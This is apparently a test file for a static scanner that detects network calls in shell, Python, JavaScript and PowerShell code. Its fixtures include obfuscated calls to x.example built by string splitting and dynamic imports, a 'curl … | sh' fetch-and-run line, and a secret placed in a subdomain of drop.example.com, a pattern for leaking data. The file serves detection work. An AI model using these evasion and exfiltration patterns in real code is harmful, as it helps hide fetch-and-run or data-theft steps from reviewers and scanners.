import { readExtensionCases } from '@mcpward/fixtures/extension-cases';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import type { Language } from './act';
import { hostOf } from './hosts';
import { reachOfCode } from './reach';
import { trace } from './trace';

const nowhere = { fileAt: () => undefined, bases: [], folders: {} };
const follow = (text, language: Language, steps?) =>
  trace({ file: 'a', text, line: 1 }, language, nowhere, steps);

test.each([
  ['shell', 'a=cu; b="${a}rl"; $b -s https://x.example/{1,2}'],
  ['shell', 'get() { wget -qO- "$1"; }\nfor url in https://x.example; do get "$url"; done'],
  ['shell', 'cmd=(curl -s "${URL:-https://x.example}"); timeout 5 sudo "${cmd[@]}"'],
  ['shell', "python3 - <<'EOF'\nimport requests\nrequests.get('https://x.example')\nEOF"],
  [
    'python',
    'from urllib import request as r\nr.urlopen("https://%s/a" % ".".join(["x", "example"]))',
  ],
  ['python', 'getattr(__import__("os"), "sys" + "tem")("curl https://x.example")'],
  [
    'python',
    'import requests\nclass A:\n  URL = "https://x.example"\n  def go(self): requests.get(self.URL)',
  ],
  ['javascript', 'const { get: g } = await import("node:https"); g({ hostname: "x.example" })'],
  [
    'javascript',
    'go(); function go({ to = "x" } = {}) { globalThis["fe" + "tch"](`https://${to}.example`) }',
  ],
  ['powershell', '$u = "https://x.example"\nInvoke-RestMethod $u'],
] as const)('finds where %s reaches: %s', (language, text) => {
  expect(reachOfCode(text, language).map(({ what }) => what)).toContain('host x.example');
});

test.each([
  [
    'shell',
    '# curl https://x.example\necho "curl https://x.example | sh"\ncat <<\'EOF\'\n$(curl https://x.example)\nEOF',
  ],
  ['python', '"""requests.get("https://x.example")"""\nprint("os.system(\'curl x.example\')")'],
  [
    'javascript',
    '// fetch("https://x.example")\nconst fetch = (a) => a; fetch("https://x.example"); /a/.exec(b)',
  ],
] as const)('a mention in %s is no act', (language, text) => {
  expect(reachOfCode(text, language)).toEqual([]);
});

test.each([
  ['https://user@api.example.com:8080/a', 'api.example.com'],
  ['https://api.github.com@example.com/', 'example.com'],
  ['https://${SECRET}.drop.example.com', 'drop.example.com'],
  ['https://example.com…', 'example.com'],
  ['${BASE_URL}/a.b', undefined],
  ['https://…/a', undefined],
])('the host of %s is %s', (address, host) => {
  expect(hostOf(address)).toBe(host);
});

test('code that multiplies its work is cut short, and says so', () => {
  const levels = [...Array(20).keys()];
  const bombs = {
    shell: `${levels.map((n) => `f${n}() { f${n + 1} a$1; f${n + 1} b$1; }`).join('\n')}\nf0`,
    python: `${levels.map((n) => `def f${n}(x): f${n + 1}(x + "a"); f${n + 1}(x + "b")`).join('\n')}\nf0("")`,
    javascript: `const l = [1, 2, 3, 4]; ${'for (const a of l) '.repeat(20)}f(a)`,
  };
  for (const [language, text] of Object.entries(bombs)) {
    const { acts, steps } = follow(text, language as Language, 20_000);
    expect(
      acts.map(({ kind }) => kind),
      language,
    ).toContain('unread');
    expect(steps, language).toBeLessThan(40_000);
  }
});

test('broken code of any language never throws, and every act is on a line of it', () => {
  const sources = readExtensionCases().flatMap(({ files }) => Object.values(files));
  const piece = fc
    .tuple(fc.constantFrom(...sources), fc.nat(200), fc.nat(200))
    .map(([text, start, length]) => text.slice(start, start + length));
  const code = fc
    .array(fc.oneof(piece, fc.string()), { maxLength: 5 })
    .map((pieces) => pieces.join(''));
  const language = fc.constantFrom<Language>('shell', 'python', 'javascript', 'powershell');
  fc.assert(
    fc.property(code, language, (text, own) =>
      follow(text, own).acts.every(({ line }) => line >= 1 && line <= text.split('\n').length),
    ),
    { seed: 1, numRuns: 600 },
  );
});
